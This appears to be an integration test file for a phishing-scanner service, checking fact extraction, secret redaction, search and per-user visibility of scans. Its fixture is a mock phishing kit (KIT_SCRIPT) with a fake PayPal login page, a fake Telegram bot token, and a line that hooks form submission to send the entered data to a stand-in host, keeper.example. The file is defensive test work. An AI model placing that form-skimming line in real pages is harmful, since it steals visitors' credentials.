import { once } from 'node:events';
import { text } from 'node:stream/consumers';
import { SEARCH_FIELD_NAMES } from '@phishdown/contract';
import { spawnProduct } from '../../lab/product';
import { answer, redirect } from '../../lab/site';
import { paypalLogin } from '../../lab/sites/phishing';
import { makeKey } from '../../testing/keys';
import { runJob, settled } from '../../testing/lists';
import { useStack } from '../../testing/stack';
import { takedownsOf, withTakedowns } from '../../testing/takedown';
import { deletePages } from '../scans/record/pages';
import { purgeScans } from '../scans/record/store';

const stack = useStack(withTakedowns);
const { file, operator } = takedownsOf(stack);

const SECRET = `AA${'Fake'.repeat(8)}x`;
const ETHER = '0x52908400098527886e0f7030069857d2e4169ee7';
const KIT_SCRIPT = `const bot = "7012345678:${SECRET.slice(0, 20)}" + "${SECRET.slice(20)}";
  fetch("https://api.telegram.org/bot" + bot + "/getMe").catch(() => {});
  document.forms[0].onsubmit = (event) => fetch("https://keeper.example/" + "gate", { body: new FormData(event.target) });`;

const search = (q, { headers } = {}, more = '') =>
  stack.json(`/api/search?q=${encodeURIComponent(q)}${more}`, { headers });
const idsFor = async (q, reader?) => (await search(q, reader)).items.map(({ id }) => id);
const factsOf = async ({ id, accessKey }, { headers } = {}) =>
  (await stack.json(`/api/scan/${id}/facts?key=${accessKey ?? ''}`, { headers })).items;

function serveKit(host, extra = '') {
  const body = `<p>${extra}</p><script src="/kit.js"></script>`;
  stack.serve(host, {
    '/go': redirect(`https://${host}/?email=victim@mail.example&phone=2025550143`),
    '/kit.js': answer(200, { 'content-type': 'text/javascript' }, KIT_SCRIPT),
    '*': ({ link }) => paypalLogin(link('https://collector.example/drop.php'), body),
  });
}

async function scanAs(key, url, visibility) {
  const order = { url: stack.lab.link(url), userAgent: 'desktop', visibility };
  return stack.finished(await (await stack.post('/api/scan', order, key?.headers)).json());
}

async function run(...args) {
  const child = spawnProduct(['search', ...args], stack.settings);
  const [out, err] = await Promise.all([
    text(child.stdout),
    text(child.stderr),
    once(child, 'close'),
  ]);
  return { out, err, code: child.exitCode };
}

test('a scan leaves facts that follow its verdict, outlive its artifacts and hold no secret', async () => {
  serveKit('kit.example', `Pay ${ETHER} or call +1 800 555 0100. Your number: (202) 555-0143`);
  const scan = await stack.visit('https://kit.example/go');
  await settled(stack);

  const facts = await factsOf(scan);
  const shown = facts.map(({ field, value }) => `${field} ${value}`);
  expect(shown).toEqual(
    expect.arrayContaining([
      ...['host kit.example', 'domain api.telegram.org', 'form collector.example', 'brand PayPal'],
      ...['bot telegram-7012345678', `wallet ${ETHER}`, 'phone +18005550100', 'asn AS64500'],
      ...[
        'form keeper.example',
        'country NL',
        `cert ${scan.domainInfo.sslInfo.sha256}`,
        `ip ${scan.domainInfo.ip[0]}`,
      ],
    ]),
  );
  expect(facts.find(({ note }) => note?.endsWith('/kit.js')).field).toBe('hash');
  const everyFact = facts.map(({ query }) => query).join(' ');
  expect(await search(everyFact)).toMatchObject({
    total: 1,
    nextCursor: null,
    items: [{ id: scan.id, uuid: scan.uuid, verdict: 'malicious', brand: 'PayPal', asn: 64500 }],
  });

  const traffic = await stack.json(`/api/scan/${scan.id}/views/0/traffic`);
  const parts = ['', '/dom', '/har', '/facts', '/views/0/traffic'].map(
    (part) => `/api/scan/${scan.id}${part}`,
  );
  const paths = [...parts, ...traffic.requests.flatMap(({ bodyUrl }) => bodyUrl ?? [])];
  const published = (
    await Promise.all(paths.map(async (path) => (await stack.get(path)).text()))
  ).join();
  expect(published).toContain('const bot = "7012345678:***"');
  expect(published).not.toContain('FakeFake');
  const stored = JSON.stringify([
    await stack.db('search_scans'),
    await stack.db('search_terms').pluck('term'),
  ]);
  expect(stored).not.toMatch(/fakefake|victim|2025550143/i);
  expect(await stack.submit(`https://nowhere.example/bot7012345678:${SECRET}/getMe`)).toMatchObject(
    { visibility: 'private' },
  );

  const summary = await stack.json('/api/search/summary?q=kit.example');
  for (const lines of [summary.verdicts, summary.brands, summary.networks, summary.days])
    expect([lines[0].count, await idsFor(`kit.example ${lines[0].query}`)]).toEqual([1, [scan.id]]);
  expect(await stack.json('/api/search/suggestions?field=brand&prefix=PAY')).toEqual({
    items: [{ label: 'PayPal', query: 'brand:PayPal' }],
  });
  expect(await stack.json('/api/hosts/KIT[.]example')).toMatchObject({
    scans: { total: 1 },
    firstScannedAt: scan.createdAt,
    listings: [{ scanId: scan.id }],
  });
  const csv = await (await stack.get('/api/search.csv?q=kit.example')).text();
  expect(csv.split('\r\n')).toEqual([
    expect.stringMatching(/^id,/),
    expect.stringContaining(',kit.example,malicious,'),
    '',
  ]);
  expect(await search('brand:x tilte:y')).toMatchObject({
    status: 400,
    code: 'invalid_query',
    at: { start: 8, end: 13 },
  });

  expect(await run('kit.example', 'title:log in')).toMatchObject({
    out: expect.stringContaining(`${scan.url}  (PayPal)`),
    code: 0,
  });
  expect(
    JSON.parse((await run('kit.example', '--json', '--server', stack.product.url)).out).id,
  ).toBe(scan.id);
  expect(await run('a tilte:y')).toMatchObject({
    err: expect.stringContaining('a tilte:y\n  ^^^^^\n'),
    code: 1,
  });

  const forget = () => stack.db.raw('truncate search_scans, search_terms');
  await forget();
  await runJob(stack, 'index_older_scans');
  expect(await idsFor(everyFact)).toEqual([scan.id]);

  const verdict = { verdict: 'clean', scope: 'page', note: 'A drill.' };
  await operator.post(`/scans/${scan.id}/review`, verdict);
  await settled(stack);
  expect(await idsFor('kit.example verdict:malicious')).toEqual([]);

  await deletePages(stack.db, [scan.id]);
  await purgeScans(stack.db, [scan.id], stack.db('scans'));
  const { id: reviewId } = await stack.db('reviews').first();
  await operator.post(`/reviews/${reviewId}/undo`);
  await settled(stack);
  expect((await search(`${everyFact} verdict:malicious`)).items).toMatchObject([
    { id: scan.id, screenshotUrl: null },
  ]);

  await forget();
  await runJob(stack, 'index_older_scans');
  expect(await idsFor('kit.example brand:paypal form:collector.example')).toEqual([scan.id]);
}, 180_000);

test('each reader finds only the scans that are theirs to find', async () => {
  const [maker, other, analyst] = await Promise.all(
    ['scanner', 'scanner', 'analyst'].map((role) => makeKey(stack, role)),
  );
  const hosts = ['open.shared.example', 'team.shared.example', 'hidden.shared.example'];
  for (const host of hosts) serveKit(host, 'Call +1 800 555 0199');
  const open = await scanAs(null, `https://${hosts[0]}/`, 'public');
  const team = await scanAs(maker, `https://${hosts[1]}/`, 'private');
  const hidden = await scanAs(null, `https://${hosts[2]}/`, 'private');
  await file({ url: hidden.url, scanId: hidden.id, accessKey: hidden.accessKey });
  await settled(stack);
  await runJob(stack, 'index_older_scans');
  const othersOf = async (scan, reader?) =>
    (await factsOf(scan, reader)).find(({ field }) => field === 'phone').others;

  for (const [reader, scans] of [
    [{}, [open]],
    [other, [open]],
    [maker, [team, open]],
    [analyst, [team, open]],
  ]) {
    const read = async (path) => (await stack.get(path, { headers: reader.headers })).text();
    const seen = scans.map(({ host }) => host.name);
    for (const q of ['shared.example', '*.shared.exam*', '+18005550199 NOT score:0'])
      expect(await search(q, reader)).toMatchObject({
        total: scans.length,
        items: scans.map(({ id }) => ({ id })),
      });
    expect(JSON.parse(await read('/api/search/summary?q=shared.example')).total).toBe(scans.length);
    expect(await othersOf(open, reader)).toBe(scans.length - 1);
    expect(await othersOf(hidden, reader)).toBe(scans.length);
    for (const paths of [
      ['/api/search.csv'],
      SEARCH_FIELD_NAMES.map((field) => `/api/search/suggestions?field=${field}`),
    ]) {
      const all = (await Promise.all(paths.map(read))).join();
      expect(hosts.filter((host) => all.includes(host)).sort()).toEqual(seen.toSorted());
    }
    for (const host of hosts.slice(1)) {
      const history = JSON.parse(await read(`/api/hosts/${host}`));
      expect([history.scans.total, history.firstScannedAt !== null]).toEqual([
        Number(seen.includes(host)),
        seen.includes(host),
      ]);
      expect(history.listings.filter(({ entry }) => entry.includes(host))).toEqual([]);
      expect(history.cases).toHaveLength(Number(reader === analyst && host === hosts[2]));
    }
  }
  expect(
    (await stack.get(`/api/scan/${hidden.id}/facts`, { headers: analyst.headers })).status,
  ).toBe(404);
  expect(await othersOf(team)).toBe(1);
  expect(JSON.stringify(await stack.db('search_scans'))).not.toContain(hosts[2]);
  const first = await search('shared.example', maker, '&limit=1');
  expect(await search('shared.example', maker, `&cursor=${first.nextCursor}`)).toMatchObject({
    total: 2,
    items: [{ id: open.id }],
    nextCursor: null,
  });

  await file({ url: open.url, scanId: open.id });
  await settled(stack);
  expect((await stack.json(`/api/hosts/${hosts[0]}`)).cases).toMatchObject([{ id: null }]);

  await stack.db.raw("update scans set completed_at = now() - interval '31 days' where id = ?", [
    team.id,
  ]);
  await runJob(stack, 'forget_expired');
  expect(await search('shared.example', analyst)).toMatchObject({ total: 1 });
  expect(await stack.db('search_terms').whereLike('term', `%${hosts[1]}%`)).toEqual([]);
}, 180_000);
